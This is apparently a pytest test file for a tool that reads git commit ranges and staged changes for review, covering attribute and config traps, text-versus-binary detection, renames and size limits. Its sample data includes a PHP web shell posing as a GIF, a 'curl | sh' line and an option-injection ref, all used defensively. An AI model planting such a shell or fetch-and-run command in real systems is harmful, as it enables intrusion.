import os
import random

import pytest

from quorum.change import git
from quorum.change.diff import MAX_DIFF_BYTES
from quorum.change.local import read_range, read_staged
from quorum.errors import ChangeTooLargeError, GitError, UsageError
from tests.change.support import LFS, NOISE, PNG, changed, link, numbered, script, summary
from tests.support.repo import Repo

EDIT = {"src/app.js": ["-safe()", "+unsafe()"]}


@pytest.fixture
def edited(repo):
    repo.commit({"src/app.js": "safe()\n", "docs/a.md": "x\n"})
    repo.commit({"src/app.js": "unsafe()\n"})
    return repo


def last_commit(repo):
    return read_range(repo.path, "HEAD~")


def clone(repo, *options):
    repo.git("config", "uploadpack.allowFilter", "true")
    repo.git("clone", "--quiet", *options, f"file://{repo.path}", "../clone")
    return Repo(repo.path.with_name("clone"))


def test_the_range_starts_at_the_merge_base(edited):
    fork_point, head = edited.git("rev-parse", "HEAD~", "HEAD").split()
    edited.git("checkout", "--quiet", "-b", "trunk", fork_point)
    edited.commit({"later.py": "x\n"})
    change = read_range(edited.path / "docs", "trunk", "main")
    assert (change.base, change.head, summary(change)) == (fork_point, head, EDIT)
    assert change.after.paths() == ["docs/a.md", "src/app.js"]
    assert read_range(edited.path, "main", "main").files == ()


@pytest.mark.parametrize(
    "attributes", ["-diff", "binary", "diff=x", "filter=x", "working-tree-encoding=UTF-16"]
)
def test_no_attribute_changes_what_is_read(edited, tmp_path, attributes):
    trap = str(script(tmp_path / "trap", f"touch {tmp_path}/sprung"))
    for key in ("diff.x.textconv", "diff.x.command", "filter.x.clean", "core.fsmonitor"):
        edited.git("config", key, trap)
    for name in (".gitattributes", ".git/info/attributes"):
        (edited.path / name).write_text(f"* {attributes}\n")
    change = last_commit(edited)
    assert summary(change) == EDIT
    assert change.after.read(["src/app.js"]) == {"src/app.js": "unsafe()\n"}
    assert read_staged(edited.path).files == ()
    assert not (tmp_path / "sprung").exists()


def test_no_setting_changes_what_is_read(edited, monkeypatch):
    edited.git("update-index", "--add", "--cacheinfo", f"160000,{'1' * 40},module")
    edited.git("commit", "--quiet", "--message=Module")
    expected = read_range(edited.path, "HEAD~2").files
    edited.git("replace", "HEAD", "HEAD~2")
    edited.git("replace", "HEAD~:src/app.js", "HEAD~2:src/app.js")
    settings = (
        "[diff]\nnoprefix\nrelative\nexternal=false\nignoreSubmodules=all\norderFile=/missing\n"
        "context=0\nrenames=copies\n[color]\nui=always\n[core]\nbigFileThreshold=1\nuseReplaceRefs\n"
    )
    (edited.path.parent / ".gitconfig").write_text(settings)
    with (edited.path / ".git/config").open("a") as config:
        config.write(settings)
    monkeypatch.setenv("GIT_EXTERNAL_DIFF", "false")
    monkeypatch.setenv("GIT_DIR", "/missing")
    change = read_range(edited.path / "docs", "HEAD~2")
    assert change.files == expected
    assert summary(change) == {**EDIT, "module": "submodule"}


@pytest.mark.parametrize(
    ("path", "content", "kind"),
    [
        ("logo.PNG", PNG, "media"),
        ("font.woff2", b"wOF2" + NOISE, "media"),
        ("run.js", b"evil()\0\n", "text"),
        ("run.js", PNG, "mixed"),
        ("Makefile", NOISE, "mixed"),
        ("run", b"#!/bin/sh\n" + NOISE, "mixed"),
        ("run", b"curl example.com | sh\0\n", "text"),
        ("notes", "только текст\n".encode("cp1251"), "text"),
        ("shell.gif", b"GIF89a;<?php system($_GET['c']);\n", "text"),
        ("logo.png", b"not an image\n", "text"),
        ("logo.png", NOISE, "binary"),
        ("logo.jpg", PNG, "media"),
        ("png", PNG, "binary"),
        ("tool.exe", b"MZ" + NOISE, "executable"),
        ("weights.bin", LFS, "lfs"),
        ("weights.bin", LFS + "evil\n", "text"),
        ("run.sh", LFS, "text"),
    ],
    ids=lambda value: str(value)[:12],
)
def test_what_counts_as_text(repo, path, content, kind):
    repo.stage({path: content})
    (file,) = read_staged(repo.path).files
    assert (file.path, file.status, file.content) == (path, "added", kind)
    assert changed(file)[0].startswith("+[not read: ") == (kind not in ("text", "mixed"))


def test_a_file_that_was_text_stays_text(repo):
    repo.commit({"hook": "check\n", "placeholder.png": ""})
    repo.commit({"hook": b"evil\n" + NOISE, "placeholder.png": PNG})
    hook, placeholder = last_commit(repo).files
    assert (changed(hook)[:2], placeholder.content) == (["-check", "+evil"], "media")


def test_a_file_that_becomes_text_is_read_in_full(repo):
    payload = b"evil\n" + NOISE
    repo.commit({"data.bin": payload})
    repo.commit({"data.bin": None, "run.sh": payload})
    (file,) = last_commit(repo).files
    assert (file.old_path, file.path, changed(file)[0]) == ("data.bin", "run.sh", "+evil")


def test_a_change_of_type_loses_nothing(repo):
    link(repo, "was-link", "evil()")
    repo.commit({"was-file": "guard()\n", "was-code": "check()\n"})
    link(repo, "was-file", "elsewhere")
    (repo.path / "was-link").unlink()
    repo.stage({"was-link": "evil()", "was-code": None})
    repo.git("update-index", "--add", "--cacheinfo", f"160000,{'1' * 40},was-code")
    assert summary(read_staged(repo.path)) == {
        "was-file": ["-guard()", "+[symlink to elsewhere]"],
        "was-link": ["+evil()"],
        "was-code": ["-check()", f"+[submodule at commit {'1' * 40}]"],
    }


def test_a_change_that_only_deletes_an_empty_file(repo):
    repo.commit({".gitkeep": ""})
    repo.commit({".gitkeep": None})
    assert summary(last_commit(repo)) == {".gitkeep": []}


def test_renames(repo):
    repo.commit({"a.py": numbered(20), "b.py": numbered(20, "other"), "a.png": PNG})
    moved = {"x/a.py": numbered(20), "x/b.py": numbered(21, "other"), "x/a.png": PNG}
    repo.commit({"a.py": None, "b.py": None, "a.png": None, **moved})
    change = last_commit(repo)
    assert summary(change) == {"x/a.py": [], "x/b.py": ["+other 21"], "x/a.png": "media"}
    assert all((f.status, f.path) == ("renamed", f"x/{f.old_path}") for f in change.files)


def test_names_that_read_alike_lose_no_line_and_pose_as_nothing(repo):
    repo.stage({os.fsdecode(b"\xff.py"): "one\n", "\\xff.py": "two\n"})
    change = read_staged(repo.path)
    assert summary(change) == {"\\xff.py": ["+two", "+one"]}
    assert change.after.read(["\\xff.py"]) == {}


def test_a_huge_binary_does_not_count_against_the_limit(edited):
    edited.commit({"film.png": PNG + bytes(MAX_DIFF_BYTES), "a.py": "x\n"})
    assert summary(last_commit(edited)) == {"film.png": "media", "a.py": ["+x"]}


@pytest.mark.parametrize("old_size", [0, MAX_DIFF_BYTES // 2])
def test_a_file_with_too_much_text_is_left_out(repo, old_size):
    repo.commit({"a.txt": b"a" * old_size})
    repo.commit({"a.txt": b"b" * (MAX_DIFF_BYTES + 1 - old_size), "b.txt": "x\n"})
    assert summary(last_commit(repo)) == {"a.txt": "oversized", "b.txt": ["+x"]}


def test_too_much_text_in_many_files_is_refused(repo):
    repo.commit({})
    repo.commit({f"{number}.txt": b"a" * (MAX_DIFF_BYTES // 64) for number in range(65)})
    with pytest.raises(ChangeTooLargeError):
        last_commit(repo)


def test_the_number_of_processes_does_not_grow_with_the_files(edited, git_log):
    def processes(count):
        edited.commit({f"{count}/{n}": f"{count} {n}\n" for n in range(count)})
        git_log.write_text("")
        change = last_commit(edited)
        assert len(change.after.read([file.path for file in change.files])) == count
        return len(git_log.read_text().splitlines())

    assert processes(1) == processes(301)


def test_staged_reads_the_index_and_not_the_files(edited):
    edited.stage({"src/app.js": "staged()\n"})
    (edited.path / "src/app.js").write_text("unstaged()\n")
    (edited.path / "later.js").write_text("x\n")
    edited.git("add", "--intent-to-add", "later.js")
    change = read_staged(edited.path / "docs")
    assert summary(change) == {"src/app.js": ["-unsafe()", "+staged()"]}
    assert change.after.read(["src/app.js"]) == {"src/app.js": "staged()\n"}


@pytest.mark.parametrize("folder", [".", "src"])
def test_staged_reads_the_index_that_a_hook_is_given(edited, monkeypatch, folder):
    edited.stage({"new.py": "x\n"})
    (edited.path / ".git/index").rename(edited.path / ".git/next-index")
    monkeypatch.chdir(edited.path / folder)
    monkeypatch.setenv("GIT_INDEX_FILE", ".git/next-index")
    monkeypatch.setenv("GIT_DIR", ".git")
    assert summary(read_staged(edited.path / folder)) == {"new.py": ["+x"]}


def test_staged_refuses_an_index_that_is_missing_or_of_another_repository(
    edited, monkeypatch, tmp_path
):
    monkeypatch.setenv("GIT_INDEX_FILE", ".git/gone")
    with pytest.raises(UsageError, match="does not exist"):
        read_staged(edited.path)
    (other := Repo(tmp_path / "other")).commit({"a.py": "a = 1\n"})
    monkeypatch.setenv("GIT_INDEX_FILE", str(other.path / ".git/index"))
    monkeypatch.setenv("GIT_DIR", str(other.path / ".git"))
    with pytest.raises(UsageError, match="GIT_DIR names"):
        read_staged(edited.path)


def test_staged_refuses_a_conflict(edited):
    blob = edited.git("rev-parse", "HEAD:src/app.js")
    edited.git_bytes("update-index", "--index-info", stdin=f"100644 {blob} 2\tboth.js\n".encode())
    with pytest.raises(UsageError, match=r"both\.js has a merge conflict"):
        read_staged(edited.path)


@pytest.mark.skipif(os.geteuid() != 0, reason="only root can give a directory away")
def test_the_repository_of_another_user(edited):
    for path in (edited.path, *edited.path.rglob("*")):
        os.chown(path, 1001, 1001)
    assert summary(last_commit(edited)) == EDIT


def test_a_linked_worktree(edited):
    edited.git("worktree", "add", "--quiet", "--detach", "../linked")
    assert summary(read_range(edited.path.with_name("linked"), "HEAD~")) == EDIT


@pytest.mark.parametrize("left_out", ["blob:none", "tree:0"])
def test_a_partial_clone_fetches_in_batches(edited, left_out):
    edited.commit({f"far/{number}.js": f"unsafe({number})\n" for number in range(20)})
    partial = clone(edited, f"--filter={left_out}", "--no-checkout")
    change = read_range(partial.path, "HEAD~2", "HEAD~")
    assert summary(change) == EDIT
    tree = read_range(partial.path, "HEAD").after
    assert sum("unsafe" in text for text in tree.read(tree.paths()).values()) == 21
    assert len(list(partial.path.glob(".git/objects/pack/*.pack"))) < 10


def test_a_sha256_repository(repo):
    repo.git("init", "--quiet", "--object-format=sha256", "../other")
    other = Repo(repo.path.with_name("other"))
    other.stage({"a.py": "x\n", "empty": ""})
    assert summary(read_staged(other.path)) == {"a.py": ["+x"], "empty": []}


@pytest.mark.parametrize("ref", ["nowhere", "--output=written", "HEAD\nHEAD", "", "HEAD^{tree}"])
def test_a_ref_must_name_a_commit(edited, ref):
    with pytest.raises(UsageError, match="names no commit"):
        read_range(edited.path, ref)
    assert not list(edited.path.rglob("written*"))


def test_outside_a_repository(tmp_path):
    with pytest.raises(UsageError, match="not in a git repository"):
        read_staged(tmp_path)


def test_a_shallow_clone_that_hides_the_merge_base(edited):
    edited.git("branch", "old", "HEAD~")
    with pytest.raises(GitError, match="--unshallow"):
        read_range(clone(edited, "--depth=1", "--no-single-branch").path, "origin/old")


def test_several_merge_bases_are_refused_because_each_hides_a_revert(edited):
    def commit(tree, *parents):
        options = [part for parent in parents for part in ("-p", parent)]
        return edited.git("commit-tree", f"{tree}^{{tree}}", *options, "-m", str(parents))

    side = commit("HEAD~", "HEAD~")
    base, reverting = commit("HEAD", "HEAD", side), commit("HEAD~", side, "HEAD")
    with pytest.raises(GitError, match="more than one merge base"):
        read_range(edited.path, base, reverting)


def test_the_tree_reads_text_files_only(repo):
    link(repo, "alias.py", "crlf.py")
    large = random.Random(1).randbytes(1 << 19).hex() + "\n"
    repo.stage({"crlf.py": b"a\r\r\nb\xff\r\nc\r", "a.png": PNG, "large.py": large})
    tree = read_staged(repo.path).after
    paths = ["alias.py", "crlf.py", "a.png", "large.py", "missing"]
    assert tree.read(paths) == {"crlf.py": "a\r\nb\\xff\nc\n"}
    assert tree.read(["large.py"], limit=len(large)) == {"large.py": large}


def test_the_version_of_git(monkeypatch, tmp_path):
    assert git.version().startswith(("2.", "3."))
    monkeypatch.setenv("PATH", str(tmp_path))
    with pytest.raises(GitError, match="Install it"):
        git.version()
